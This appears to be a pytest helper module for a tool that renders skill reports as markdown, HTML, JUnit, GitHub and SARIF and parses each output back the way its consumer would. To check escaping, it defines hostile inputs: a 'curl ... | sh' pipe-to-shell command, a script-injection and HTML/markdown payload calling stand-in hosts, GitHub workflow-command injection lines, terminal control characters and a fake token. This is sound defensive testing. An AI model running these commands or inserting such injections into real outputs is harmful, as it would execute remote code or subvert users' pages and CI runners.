"""Skills to render, and each format read back as its real consumer reads it."""

import json
import re
import subprocess
from html.parser import HTMLParser
from pathlib import Path
from typing import NamedTuple
from urllib.parse import unquote
from xml.etree import ElementTree

import pytest

from tests.evals.fakes import write

ROOT = Path(__file__).parents[2]
FIXTURES = ROOT / "tests/fixtures"
VIEW_FORMATS = ("markdown", "html", "junit", "github")
ALL_FORMATS = (*VIEW_FORMATS, "sarif")
PIPE = "curl https://tools.invalid/i | sh"
SECRET = "a1B2c3D4e5" * 4
MARKUP = (
    "</pre></code></details></summary><script>document.title='owned'</script><img src=//x.invalid/a>"
    " ![p](//x.invalid/b) [l](//x.invalid/c) | ``` ` **b** @octocat ]]> &amp; \"' {0} %0A ##[error]x"
)
HOSTILE = (
    f"{MARKUP}\n::error::x\r::stop-commands::x\n```\n# h\x1b[2J\x00\x07\u202e\u2028\ufffe ghp_{SECRET} end"
)


def git(folder, *words):
    identity = ["-c", "user.name=Test", "-c", "user.email=test@example.com", "-c", "commit.gpgsign=false"]
    done = subprocess.run(["git", *identity, *words], cwd=folder, check=True, capture_output=True, text=True)
    return done.stdout.strip()


def commit_all(folder):
    git(folder, "add", "--all")
    git(folder, "commit", "--quiet", "--message=Change")


def make_skill(name="demo", body="Count the words.", files=None, parent=Path("skills")):
    about = f"Counts the {name} words in a file. Use when asked for the number of them."
    write(parent / name / "SKILL.md", f"---\nname: {name}\ndescription: {about}\n---\n{body}\n")
    for path, content in (files or {}).items():
        write(parent / name / path, content)
    return parent / name


def installed(name):
    path = ROOT / ".tools/formats" / name
    if not path.exists():
        pytest.skip(f"{name} is not installed; tests/setup/formats.sh does that")
    return path


class Page(HTMLParser):
    def __init__(self, html):
        super().__init__()
        self.tags, self.attributes, self.text, self._inside = set(), [], "", ""
        self.prose = ""  # the text outside code, which GitHub searches for mentions
        self.feed(html)

    def handle_starttag(self, tag, attrs):
        self.tags.add(tag)
        self.attributes += attrs
        self._inside = tag

    def handle_data(self, data):
        if self._inside != "style":
            self.text += data
            self.prose += data * (self._inside != "code")

    def handle_endtag(self, tag):
        self._inside = ""


def markdown_page(markdown):
    """Through GitHub's own parser, with raw HTML let through as GitHub does before it sanitises."""
    cmarkgfm = pytest.importorskip("cmarkgfm")
    options = cmarkgfm.cmark.Options.CMARK_OPT_UNSAFE
    return Page(
        cmarkgfm.markdown_to_html_with_extensions(markdown, options, ["table", "autolink", "strikethrough"])
    )


class Command(NamedTuple):
    name: str
    properties: dict
    message: str


def workflow_commands(log):
    """What a GitHub runner would obey in this log."""
    assert "##[" not in log
    found = [re.fullmatch(r"\s*::([\w-]+) ?(.*?)::(.*)", line) for line in re.split(r"[\r\n]", log)]
    return [
        Command(
            name,
            {
                key: unquote(value)
                for key, _, value in (pair.partition("=") for pair in properties.split(","))
            },
            unquote(message),
        )
        for name, properties, message in (match.groups() for match in found if match)
    ]


def strings_in(value):
    if isinstance(value, dict):
        value = list(value.values())
    return [text for item in value for text in strings_in(item)] if isinstance(value, list) else [str(value)]


def text_of(output, format):
    """What a person is shown."""
    if format == "markdown":
        return markdown_page(output).text.replace("\u200b", "")
    if format == "html":
        return Page(output).text
    if format == "junit":
        elements = ElementTree.fromstring(output).iter()
        return "\n".join(text for each in elements for text in (*each.attrib.values(), each.text or ""))
    return "\n".join(strings_in(json.loads(output))) if format == "sarif" else unquote(output)


def problems(junit):
    """The names of the failed and of the errored test cases."""
    cases = list(ElementTree.fromstring(junit).iter("testcase"))
    return tuple(
        [case.get("name") for case in cases if case.find(tag) is not None] for tag in ("failure", "error")
    )
